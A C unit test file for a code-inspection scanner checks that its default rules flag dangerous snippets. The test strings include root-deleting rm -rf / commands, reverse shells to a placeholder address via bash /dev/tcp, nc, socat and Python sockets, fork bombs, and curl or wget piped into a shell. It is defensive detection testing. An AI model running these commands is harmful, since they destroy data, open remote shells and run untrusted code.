#include "inspect_support.h"

#include "lib/inspect/rules.h"

static rule_list defaults(void)
{
    rule_list rules = {0};
    read_built_in("default", "rules", rules_read, &rules);
    return rules;
}

static rule_list with_pattern(const char *pattern)
{
    rule_list rules = {0};
    *LIST_ADD(&rules) = (struct rule){.name = "r", .action = RULE_FLAG, .pattern = pattern};
    return rules;
}

static void note(void *owner, const struct rule *rule)
{
    strings_add(owner, rule->name);
}

static const char *hits_in_pieces(rule_list rules, const char *text, size_t piece)
{
    strings names = {0};
    struct scanner *scanner = scanner_new(rules, note, &names);
    for (size_t at = 0, size = strlen(text); at < size; at += piece)
        assert_int_equal(scanner_feed(scanner, text + at, size - at < piece ? size - at : piece),
                         0);
    assert_int_equal(scanner_end(scanner), 0);
    return strings_join(names, " ");
}

static void expect(rule_list rules, const char *text, const char *names)
{
    static const size_t pieces[] = {1, 2, 7, 4096, 16384, 1 << 30};
    for (size_t i = 0; i < COUNT_OF(pieces); i++) {
        const char *found = hits_in_pieces(rules, text, pieces[i]);
        if (!text_equal(found, names))
            print_error("in pieces of %zu: %.200s\n", pieces[i], text);
        assert_string_equal(found, names);
    }
}

static void ordinary_code_hits_nothing(void **state)
{
    (void)state;
    expect(defaults(), "print(1)\nimport os, json\nf() { echo empty; }\nconsole.log(1)", "");
    expect(defaults(), "rm -rf build", "");
}

static void default_rules_hit(void **state)
{
    (void)state;
    static const char *const cases[][2] = {
        {"rm -rf /", "remove-root"},
        {"a\r\nsudo rm -r -f --no-preserve-root /*\r\nrm -rf /\n", "remove-root"},
        {"os.system('rm -rf /')", "remove-root"},
        {"run([\"rm\", \"-rf\", \"/\"])", "remove-root"},
        {"shutil.rmtree('/')", "remove-root"},
        {"bash -i >& /dev/tcp/192.0.2.1/4444 0>&1", "reverse-shell"},
        {"nc 192.0.2.1 4444 -e /bin/sh", "reverse-shell"},
        {"cat f|/bin/sh -i 2>&1|nc host 1 >f", "reverse-shell"},
        {"socat TCP:host:1 EXEC:/bin/sh", "reverse-shell"},
        {"s=socket.socket();os.dup2(s.fileno(),0);call(['/bin/sh'])", "reverse-shell"},
        {":(){ :|:& };:", "fork-bomb"},
        {"bomb() { bomb | bomb & }; bomb", "fork-bomb"},
        {"while True: os.fork()", "fork-bomb"},
        {"curl -fsSL https://example.com/i | sudo bash", "download-and-run"},
        {"sh -c \"$(wget -O- example.com)\"", "download-and-run"},
        {"import os, ctypes", "risky-import"},
        {"from pty import spawn", "risky-import"},
    };
    for (size_t i = 0; i < COUNT_OF(cases); i++)
        expect(defaults(), cases[i][0], cases[i][1]);
}

static void default_rules_spare_ordinary_code(void **state)
{
    (void)state;
    expect(defaults(),
           "rm -rf /tmp/build\nrm -rf ./*\nrm -rf \"$dir\"/\nperform - /\nrmtree('/tmp/x')\n"
           "curl example.com | sha256sum\ncurl example.com || sh fallback\nrsync -e sh a b\n"
           "nc -z localhost 80\necho > /dev/tcp/localhost/80\npid = os.fork()\n"
           "f() { a | b & }\nimport ptyprocess\n",
           "");
}

static void strict_refuses_where_default_flags(void **state)
{
    (void)state;
    rule_list rules = defaults();
    size_t count = rules.count;
    assert_int_equal(rules_check(rules), 0);
    assert_false(rules_stop_code(rules));
    read_built_in("strict", "rules", rules_read, &rules);
    assert_int_equal(rules.count, count);
    assert_true(rules_stop_code(rules));
}

static void window_edges_change_nothing(void **state)
{
    (void)state;
    rule_list rules = defaults();
    for (size_t pad = 16370; pad < 16390; pad++) {
        expect(rules, arena_format("%s rm -rf / ", repeated("x", pad)), "remove-root");
        expect(rules, arena_format("%s rm -rf /tmp", repeated("x", pad)), "");
        expect(rules,
               arena_format("%sxrm -rf / %s", repeated("x", pad - 4096), repeated("y", 9999)), "");
    }
}

static void text_that_defeats_the_matcher_is_a_hit(void **state)
{
    (void)state;
    expect(defaults(), arena_format("rm -rf%s/", repeated(" ", 50000)), "remove-root");
    expect(with_pattern("^(a+)+$"), "aaaaab", "");
    expect(with_pattern("^(a+)+$"), arena_format("%sb", repeated("a", 60)), "r");
    expect(with_pattern("a[ab]*[cd]"), repeated("ab", 50), "");
    expect(with_pattern("a[ab]*[cd]"), repeated("ab", 8000), "r");
}

static void derived_keywords_lose_no_match(void **state)
{
    (void)state;
    static const char *const cases[][2] = {
        {"colou?r", "color"}, {"long|b", "b"},        {"(?i)EVIL", "eViL"},  {"(abcdef)?g", "g"},
        {"abc{0,2}", "ab"},   {"[]abcd]x", "]x"},     {"\\x41BC", "ABC"},    {"(?x) a b c", "abc"},
        {"a\\.*b", "ab"},     {"[[:alpha:]]x", "ax"}, {"\\d+\\|\\d", "1|2"}, {"\\Qa(\\E|b", "b"},
        {"[\\]abc]x", "ax"},  {"(a[)]bcd)?e", "e"},   {"a#b", "a#b"},
    };
    for (size_t i = 0; i < COUNT_OF(cases); i++)
        expect(with_pattern(cases[i][0]), cases[i][1], "r");
}

static void a_run_compiles_only_what_it_needs(void **state)
{
    (void)state;
    rule_list rules = {0};
    for (int i = 0; i < 1000; i++)
        *LIST_ADD(&rules) = (struct rule){.name = arena_format("r%d", i),
                                          .action = RULE_FLAG,
                                          .pattern = arena_format("word%03d%s", i, i ? "" : "(")};
    expect(rules, "word999 word007", "r999 r7");
    struct scanner *scanner = scanner_new(rules, note, NULL);
    assert_int_equal(scanner_feed(scanner, "word000\n", 8), -1);
    assert_int_equal(scanner_end(scanner), -1);
    assert_int_equal(rules_check(rules), -1);
    assert_error("rules.r0: bad pattern");
}

static void overlays_change_rules(void **state)
{
    (void)state;
    rule_list rules = defaults();
    assert_int_equal(read_typed("{\"remove-root\": {\"pattern\": \"wipe\"},"
                                " \"fork-bomb\": {\"action\": \"off\"}}",
                                rules_read, &rules),
                     0);
    expect(rules, ":(){ :|:& };:\nwipe", "remove-root");
}

static void bad_rules_are_named(void **state)
{
    (void)state;
    static const char *const cases[][2] = {
        {"{}", "exactly one"},
        {"{\"pattern\": \"a\", \"network\": true}", "exactly one"},
        {"{\"pattern\": \"\"}", "empty"},
        {"{\"pattern\": \"a\", \"keywords\": [\"\"]}", "r.keywords[0]"},
        {"{\"pattern\": \"a\", \"action\": \"stop\"}", "off, flag, refuse, kill"},
        {"{\"patern\": \"a\"}", "r.patern"},
    };
    for (size_t i = 0; i < COUNT_OF(cases); i++) {
        rule_list rules = {0};
        assert_int_equal(read_typed(arena_format("{\"r\": %s}", cases[i][0]), rules_read, &rules),
                         -1);
        assert_error(cases[i][1]);
    }
}

int main(void)
{
    const struct CMUnitTest tests[] = {
        cmocka_unit_test(ordinary_code_hits_nothing),
        cmocka_unit_test(default_rules_hit),
        cmocka_unit_test(default_rules_spare_ordinary_code),
        cmocka_unit_test(strict_refuses_where_default_flags),
        cmocka_unit_test(window_edges_change_nothing),
        cmocka_unit_test(text_that_defeats_the_matcher_is_a_hit),
        cmocka_unit_test(derived_keywords_lose_no_match),
        cmocka_unit_test(a_run_compiles_only_what_it_needs),
        cmocka_unit_test(overlays_change_rules),
        cmocka_unit_test(bad_rules_are_named),
    };
    return cmocka_run_group_tests(tests, NULL, NULL);
}
